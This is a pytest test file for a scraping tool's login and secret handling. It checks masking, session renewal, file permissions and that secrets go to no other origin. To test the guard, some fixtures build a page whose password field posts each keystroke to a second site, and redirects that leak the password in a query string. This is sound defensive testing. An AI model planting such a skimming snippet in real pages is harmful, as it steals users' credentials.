"""Logins and secrets, with no model."""

import base64
import html
import json
import os
import random
import re
import shutil
import stat
from urllib.parse import quote, quote_plus

import pytest
from loopback import Reply, redirect
from scripted_sites import GOODS, PASSWORD, Members, api, app, cards, leaks

from wellworn.compiler import Declined
from wellworn.explorer import Given, learn, learn_more
from wellworn.runtime import Usage, load_workflow
from wellworn.runtime.fetch.access import Access
from wellworn.runtime.fetch.secrets import Secrets, declared
from wellworn.runtime.runner import evidence_folder, prune_private_evidence
from wellworn.runtime.runner.batch import run_batch
from wellworn.scheduler import heal

USER = "ann@mail.example"


@pytest.fixture(autouse=True)
def password(monkeypatch):
    monkeypatch.setenv("SHOP_PASSWORD", PASSWORD)


def options(site):
    return {"secrets": {"SHOP_PASSWORD": site.origin}, "login": site.url("/login"), "user": USER}


@pytest.fixture
def members(site):
    return Members(site)


@pytest.fixture
def workflow(site, members, learned):
    return learned(Given(site.url("/goods"), GOODS[:2]), **options(site))


def test_a_login_is_learned_and_run_from_the_command_line(site, members, wellworn, tmp_path, home):
    env = {"SHOP_USER": USER, "WELLWORN_BROWSER": "no-such-program"}
    secrets = [
        word for name in ("SHOP_USER", "SHOP_PASSWORD") for word in ("--secret", f"{name}={site.origin}")
    ]
    given = [site.url("/goods"), "name=Alder kettle", "price=10.25", "--all", "--out", "goods"]
    assert "--login" in wellworn("learn", *given, env=env).stderr
    learning = wellworn("learn", *given, "--login", site.url("/login"), *secrets, env=env)
    running = wellworn("run", "goods", "--report", "report.json", env=env)
    assert (learning.returncode, json.loads(running.stdout), members.logins) == (0, GOODS[:6], 1)
    (tmp_path / "said").write_text(learning.stderr + running.stderr)
    assert leaks(["Batt3ry", USER, *members.sessions], tmp_path, home) == []
    assert sorted(file.name for file in (tmp_path / "goods/evidence").iterdir()) == [
        "baseline.json",
        "private.sha256",
        "script.sha256",
    ]
    assert {stat.S_IMODE(file.stat().st_mode) for file in (home / "sessions").iterdir()} == {0o600}
    assert wellworn("test", "goods").returncode == 0

    unset = wellworn("run", "goods")
    assert (unset.returncode, "SHOP_USER is not set" in unset.stderr) == (78, True)
    shutil.rmtree(home)
    assert (wellworn("test", "goods").returncode, wellworn("run", "goods", env=env).returncode) == (78, 0)


@pytest.mark.parametrize("lenient", [False, True], ids=["redirects", "shows-other-prices"])
def test_a_session_that_has_lapsed_is_renewed_once_for_a_whole_batch(members, workflow, lenient):
    members.sessions.clear()
    members.lenient = lenient
    for _, outcome in run_batch(workflow, [{}] * 8):
        assert outcome.data == GOODS[:6], outcome.problems
    assert members.logins == 2


def test_a_refused_login_is_partial_and_is_not_tried_again(members, workflow, monkeypatch):
    members.sessions.clear()
    members.password = "an0ther passw0rd!"
    outcomes = [workflow.run() for _ in range(3)]
    assert {(outcome.status, outcome.reason) for outcome in outcomes} == {("partial", "logged-out")}
    assert (members.logins, "Batt3ry" in repr(outcomes)) == (2, False)
    monkeypatch.setenv("SHOP_PASSWORD", members.password)
    assert workflow.run().data == GOODS[:6]


@pytest.mark.parametrize("is_right", [True, False], ids=["good", "refused"])
def test_a_400_after_a_login_is_a_refusal_only_if_there_is_no_session(site, members, workflow, is_right):
    members.sessions.clear()
    members.lenient, statuses = True, [400]

    def goods(request):
        return (
            Reply(status=statuses.pop()) if statuses and members.is_in(request) else members._goods(request)
        )

    site["/goods"], site["/sorry"] = goods, Reply(status=400)
    if not is_right:
        site["/login"] = lambda request: members._form() if request.method == "GET" else redirect("/sorry")
    outcomes = [workflow.run() for _ in range(2)]
    expected = (None, GOODS[:6]) if is_right else ("logged-out", None)
    assert [(outcome.reason, outcome.data) for outcome in outcomes] == [expected] * 2
    assert (statuses == [], sum(request.method == "POST" for request in site.requests)) == (is_right, 2)


def test_private_evidence_goes_once_no_skill_has_named_it_for_long(site, members, home, tmp_path):
    def learned_into(name, count):
        learn([Given(site.url("/goods"), GOODS[:count])], **options(site)).write(
            tmp_path / name, replace=True
        )
        return evidence_folder(tmp_path / name)

    def kept_after(days):
        for path in (home / "evidence").rglob("*"):
            os.utime(path, (0, path.stat().st_mtime - days * 86_400))
        prune_private_evidence()
        return set((home / "evidence").iterdir())

    replaced, idle, moved = learned_into("idle", 2), learned_into("idle", 3), learned_into("old", 4)
    (released := home / "evidence" / "released").mkdir()
    (tmp_path / "old").rename(tmp_path / "new")
    assert kept_after(80) == {replaced, idle, moved, released}
    assert load_workflow(tmp_path / "new").run().status == "ok"
    assert kept_after(400) == {idle, moved, released}


@pytest.mark.parametrize("how", ["action", "redirect", "echo"])
def test_a_secret_goes_to_no_other_origin(site, make_site, members, workflow, how):
    other = make_site({"*": "Thanks"})
    members.sessions.clear()
    members.action = other.url() if how == "action" else "/on"
    site["/on"] = (
        redirect(other.url(), 307) if how == "redirect" else redirect(other.url(f"/?p={quote(PASSWORD)}"))
    )
    outcome = workflow.run(fetcher=workflow.fetcher(allowed=[site.origin, other.origin]))
    assert (outcome.reason, other.visited, "Batt3ry" in repr(outcome)) == ("guard", [], False)


def test_a_browser_sends_a_secret_to_no_other_origin(site, make_site, workflow_of):
    other = make_site({"*": '<input type="password">'})
    site["/"] = (
        f"""<p>Hello</p><input type="password" oninput="fetch('{other.url()}', {{method: 'POST', body: this.value}})">"""
    )
    workflow = workflow_of(
        "run.render(url, fill('input', '$SHOP_PASSWORD'))",
        options=f"(secrets={{'SHOP_PASSWORD': '{site.origin}'}})",
    )
    fetcher = workflow.fetcher(allowed=[site.origin, other.origin])
    assert workflow.run({"url": other.url()}, fetcher=fetcher).reason == "guard"
    workflow.run({"url": site.url()}, fetcher=fetcher)
    assert [request.method for request in other.requests if request.path == "/"] == ["GET"]


def test_a_login_by_script_is_done_in_a_browser_and_kept(site, members, learned, tmp_path, home):
    site[
        "/login"
    ] = """<input placeholder="Email"><input type="password"><script>onkeydown = async e => { if (e.key != "Enter") return;
        const [email, pw] = [...document.querySelectorAll("input")].map(box => box.value);
        localStorage.token = (await (await fetch("/token", {method: "POST", body: JSON.stringify({email, pw})})).json()).token; location = "/app" }</script>"""
    site["/app"] = app(
        "fetch('/api', {headers: {Authorization: 'Bearer ' + localStorage.token}}).then(r => r.ok ? r.json().then(add) : location = '/login')"
    )
    tokens = []

    def token(request):
        assert request.json == {"email": USER, "pw": PASSWORD}
        tokens.append(f"t0k{random.getrandbits(96):024x}")
        return {"token": tokens[-1]}

    site["/token"] = token
    site["/api"] = lambda request: (
        GOODS[:4] if request.headers["Authorization"] == f"Bearer {tokens[-1]}" else Reply(status=401)
    )
    workflow = learned(Given(site.url("/app"), GOODS[:2]), **options(site))
    assert (workflow.run().data, len(tokens)) == (GOODS[:4], 1)
    tokens.append("revoked")
    outcome = workflow.run()
    assert (outcome.data, len(tokens)) == (GOODS[:4], 3), outcome.problems
    assert leaks(["Batt3ry", tokens[0], tokens[2]], tmp_path, home) == []


def test_a_key_in_an_address_is_a_secret_too(site, learned, monkeypatch, tmp_path, home):
    monkeypatch.setenv("API_KEY", key := "k3y/4bcdef+123456")

    def answer(request):
        page = int(request.query.get("page", 1))
        onward = site.url(f"/api?key={quote_plus(key)}&page=2") if page == 1 else None
        return (
            {"items": GOODS[5 * page - 5 : 5 * page], "next": onward}
            if request.query["key"] == key
            else Reply(status=401)
        )

    site["/api"] = answer
    workflow = learned(Given(site.url("/api?key=$API_KEY"), GOODS[:2]), secrets={"API_KEY": site.origin})
    assert workflow.run().data == GOODS[:10]
    assert leaks(["4bcdef"], tmp_path, home) == []


def test_a_password_is_not_put_into_an_address_that_names_it(site, workflow):
    workflow.run({"url": site.url("/goods?q=$SHOP_PASSWORD")})
    assert site.visited[-1] == "/goods?q=$SHOP_PASSWORD"


def test_a_skill_with_a_login_heals_and_takes_more_examples(site, members, workflow, tmp_path, home):
    members.page = re.sub("h2|span", "div", members.page).replace("good", "item").replace("price", "cost")
    members.sessions.clear()
    assert workflow.run().status == "stale"
    healing = heal(workflow.folder, agent=False)
    assert (healing.status, healing.outcome.data) == ("healed", GOODS[:6])
    more = learn_more(workflow.folder, [Given(site.url("/goods"), GOODS[3])])
    assert ("run.log_in(" in more.script, more.data) == (True, GOODS[:6])
    assert leaks(["Batt3ry", *members.sessions], tmp_path, home) == []
    assert not (workflow.folder / "evidence/pages").exists()


def test_a_wrong_password_makes_no_skill(site, members):
    members.password = "other"
    with pytest.raises(Declined, match="refused the login"):
        learn([Given(site.url("/goods"), GOODS[:2])], fetcher="auto", **options(site))
    assert members.logins == 1


@pytest.mark.parametrize("word", ["SHOP_PASSWORD", "SHOP_PASSWORD=hunter2", "hunter2!=https://shop.example"])
def test_a_wrong_declaration_is_not_repeated(word):
    with pytest.raises(Usage, match="--secret takes") as refusal:
        declared([word])
    assert "hunter2" not in str(refusal.value)


def test_every_spelling_of_a_secret_is_masked(monkeypatch):
    chance = random.Random(5)
    for _ in range(100):
        monkeypatch.setenv("KEY", value := "x1" + "".join(chance.choices("ab9 &<>\"'/\\+%é€😀.*[$", k=8)))
        vault = Secrets(Access({"KEY": "https://shop.example"}))
        spellings = [value, quote(value), quote_plus(value), html.escape(value), json.dumps(value)[1:-1]]
        for spelling in [*spellings, base64.b64encode(value.encode()).decode().rstrip("=")]:
            assert vault.masked(f"({spelling})") == "($KEY)"


def test_a_secret_that_is_a_plain_word_leaves_paths_and_markup_alone(monkeypatch):
    monkeypatch.setenv("NAME", "admin")
    masked = Secrets(Access({"NAME": "https://shop.example"})).masked
    page = '<a class="admin" href="/admin/">administer</a> Welcome, <b>{0}</b>. <input value="{0}">'
    assert masked(page.format("admin")) == page.format("$NAME")


def test_a_heal_declines_when_the_login_form_has_changed(site, members, workflow):
    members.sessions.clear()
    site["/login"] = (
        '<h1>Members</h1><form method="post"><input name="who"><input type="password" name="word"></form>'
    )
    healing = heal(workflow.folder, agent=False)
    assert (healing.status, "no login form" in healing.outcome.problems[0]) == ("declined", True)


def test_a_users_name_that_is_a_secret_may_stand_in_the_sites_links(site, members, learned, monkeypatch):
    monkeypatch.setenv("SHOP_USER", USER)
    members.page += f'</ul><a rel="next" href="/goods?of={quote(USER)}&page=2">Next</a><ul>'
    site[f"/goods?of={quote(USER)}&page=2"] = (
        f'<a href="/logout">Log out</a><h1>Goods</h1><ul>{cards(GOODS[6:9])}</ul>'
    )
    secrets = dict.fromkeys(["SHOP_USER", "SHOP_PASSWORD"], site.origin)
    assert (
        learned(Given(site.url("/goods"), GOODS[:2]), secrets=secrets, login=site.url("/login")).run().data
        == GOODS[:9]
    )


def test_a_cookie_in_an_address_is_kept_out_of_the_report(site, members, workflow):
    [session] = members.sessions
    site["/goods"], site["/moved"] = (
        redirect(f"/moved?sid={session}"),
        '<a href="/logout">Log out</a><p>Other things</p>',
    )
    outcome = workflow.run()
    assert (outcome.status, "/moved?sid=COOKIE" in outcome.problems[0]) == ("stale", True)


def test_basic_auth_is_sent_to_its_origin_alone(site, make_site, learned, tmp_path, home):
    token, other = base64.b64encode(f"{USER}:{PASSWORD}".encode()).decode(), make_site({"*": "<p>Other</p>"})

    def goods(request):
        if request.headers["Authorization"] != f"Basic {token}":
            return Reply(status=401, headers={"WWW-Authenticate": 'Basic realm="Shop"'})
        return f"<h1>Goods</h1><ul>{cards(GOODS[:6])}</ul><footer>{token}</footer>"

    site["/login"] = site["/goods"] = goods
    with pytest.raises(Declined, match="refused the login"):
        learn([Given(site.url("/goods"), GOODS[:2])], **options(site) | {"user": "bob"})
    workflow = learned(Given(site.url("/goods"), GOODS[:2]), **options(site))
    assert workflow.run().data == GOODS[:6]
    assert leaks(["Batt3ry", token], tmp_path, home) == []
    site["/goods"] = redirect(other.url("/goods"))
    workflow.run(fetcher=workflow.fetcher(allowed=[site.origin, other.origin]))
    assert {request.headers["Authorization"] for request in other.requests} == {None}


def test_a_key_in_a_header_goes_with_every_page(site, wellworn, tmp_path, home):
    env, pages = {"API_KEY": "k3y-0f-the-sh0p"}, api(GOODS)
    site["/api"] = lambda r: pages(r) if r.headers["X-Api-Key"] == env["API_KEY"] else Reply(status=401)
    given = ["learn", site.url("/api?page=1"), "name=Alder kettle", "price=10.25", "--all", "--out", "goods"]
    spelled = wellworn(*given, "--header", f"X-Api-Key: {env['API_KEY']}")
    assert (spelled.returncode, env["API_KEY"] in spelled.stderr) == (64, False)
    wellworn(*given, "--header", "X-Api-Key: $API_KEY", "--secret", f"API_KEY={site.origin}", env=env)
    assert json.loads(wellworn("run", "goods", env=env).stdout) == GOODS
    assert wellworn("run", "goods", env={"API_KEY": "an0ther-key"}).returncode == 1
    assert leaks([env["API_KEY"]], tmp_path, home) == []


def test_a_login_at_another_origin_is_renewed_there(site, make_site, learned):
    members, sessions = Members(portal := make_site()), set()
    portal["/goods"] = lambda request: (
        redirect(site.url("/back")) if members.is_in(request) else Reply(status=403)
    )
    site["/login"] = redirect(portal.url("/login"))
    site["/back"] = lambda _: sessions.add(1) or redirect("/goods")
    site["/goods"] = lambda _: f"<ul>{cards(GOODS[:6])}</ul>" if sessions else redirect("/login")
    given = options(site) | {"secrets": {"SHOP_PASSWORD": portal.origin}}
    workflow = learned(Given(site.url("/goods"), GOODS[:2]), **given)
    sessions.clear()
    assert (workflow.run().data, members.logins) == (GOODS[:6], 2)
